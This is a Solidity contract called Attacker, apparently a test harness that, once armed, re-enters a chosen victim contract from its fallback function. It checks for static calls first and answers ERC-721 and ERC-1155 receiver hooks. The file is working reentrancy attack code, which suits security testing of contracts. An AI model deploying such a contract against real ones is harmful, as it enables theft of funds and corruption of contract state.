/// The stranger's contract. Once armed, it makes one call from inside the next call that it receives.
contract Attacker {
    address private victim;
    bytes private plan;
    bool private armed;
    /// The first word that the planned call returned, or 0.
    uint256 public seen;

    function arm(address target, bytes calldata data) external {
        victim = target;
        plan = data;
        armed = true;
    }

    function disarm() external {
        armed = false;
    }

    fallback() external payable {
        if (address(this) != address(0xA77AC0000000)) {
            // Another contract runs this code on its own storage.
            assembly { sstore(0xA77AC0000000, 1) }
        } else if (gasleft() > 200000 && armed) {
            // This fails in a static call, from which no state can change.
            (bool writable, ) = address(this).call{gas: 50000}(abi.encodeWithSignature("disarm()"));
            if (writable) {
                (bool ok, bytes memory output) = victim.call(plan);
                if (ok && output.length >= 32) seen = abi.decode(output, (uint256));
            }
        }
        // The receiver hooks of ERC-721 and ERC-1155 must return their own selector.
        bytes4 selector = msg.sig;
        bool isHook = selector == 0x150b7a02 || selector == 0xf23a6e61 || selector == 0xbc197c81;
        bytes32 answer = isHook ? bytes32(selector) : bytes32(uint256(1));
        assembly { mstore(0, answer) return(0, 32) }
    }
}
